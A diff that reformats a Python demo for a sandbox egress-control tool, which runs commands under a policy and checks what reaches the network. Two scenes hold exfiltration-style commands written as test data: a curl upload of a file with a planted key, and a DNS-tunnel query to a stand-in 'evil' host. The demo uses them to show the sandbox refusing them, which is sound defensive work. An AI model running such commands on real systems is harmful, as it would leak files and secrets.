@@ -45,8 +45,11 @@ class Demo:
         run = self.world.run(POLICY, command, "--audit", "audit.jsonl")
         show(run.stdout)
         show(styled("2", "\n".join(line for line in run.stderr.splitlines() if "last hash" not in line)))
-        requests = [f"{request.method} {request.header('Host')}{request.target}, key {request.header('X-Api-Key')}, "
-                    f"{len(request.body)} bytes" for request in self.origin.requests]
+        requests = [
+            f"{request.method} {request.header('Host')}{request.target}, key {request.header('X-Api-Key')}, "
+            f"{len(request.body)} bytes"
+            for request in self.origin.requests
+        ]
         names = sorted(set(self.world.resolver.questions))
         show(styled("33", f"The origin received:   {'; '.join(requests) or 'nothing'}"))
         show(styled("33", f"The resolver received: {', '.join(names) or 'nothing'}"))
@@ -60,20 +63,29 @@ def main() -> int:
         print(f"Each command runs under `outgate run` with this policy. Outside, API_KEY is {REAL_KEY}.\n")
         show(POLICY)
         read = demo.scene("1. An allowed read passes.", "curl -sS https://docs.example.test/guide")
-        call = demo.scene("2. The sandbox holds a placeholder, and the origin gets the real key.",
-                          'echo $API_KEY; curl -sS -H "X-Api-Key: $API_KEY" -d hello https://api.example.test/v1/ask')
-        planted = demo.scene("3. An upload to the same allowed host, with a planted key, is refused.",
-                             "curl -sS -H 'X-Api-Key: sk-planted' --data-binary @notes.txt "
-                             "https://api.example.test/v1/files")
-        tunnel = demo.scene("4. A DNS tunnel gets nothing out, whichever server it asks.",
-                            "dig TXT c2VjcmV0.tunnel.evil.test @192.0.2.53 | grep -o 'status: [A-Z]*'")
+        call = demo.scene(
+            "2. The sandbox holds a placeholder, and the origin gets the real key.",
+            'echo $API_KEY; curl -sS -H "X-Api-Key: $API_KEY" -d hello https://api.example.test/v1/ask',
+        )
+        planted = demo.scene(
+            "3. An upload to the same allowed host, with a planted key, is refused.",
+            "curl -sS -H 'X-Api-Key: sk-planted' --data-binary @notes.txt " "https://api.example.test/v1/files",
+        )
+        tunnel = demo.scene(
+            "4. A DNS tunnel gets nothing out, whichever server it asks.",
+            "dig TXT c2VjcmV0.tunnel.evil.test @192.0.2.53 | grep -o 'status: [A-Z]*'",
+        )
 
         print(styled("1", "\nThe audit log has every attempt. These were refused:"))
         for record in world.run(POLICY, "true", "--audit", "audit.jsonl").log.select(verdict="deny"):
-            show(f"{record['time']}  {record['kind']:4}  {record['reason']:18}  {record['host']}{record.get('path', '')}")
+            show(
+                f"{record['time']}  {record['kind']:4}  {record['reason']:18}  {record['host']}{record.get('path', '')}"
+            )
 
     as_promised = bool(read) and any(REAL_KEY in line for line in call) and not planted and not tunnel
-    print("\nAllowed work passed, and nothing else left." if as_promised else "\nThat is NOT what should have happened.")
+    print(
+        "\nAllowed work passed, and nothing else left." if as_promised else "\nThat is NOT what should have happened."
+    )
     return 0 if as_promised else 1
 
 
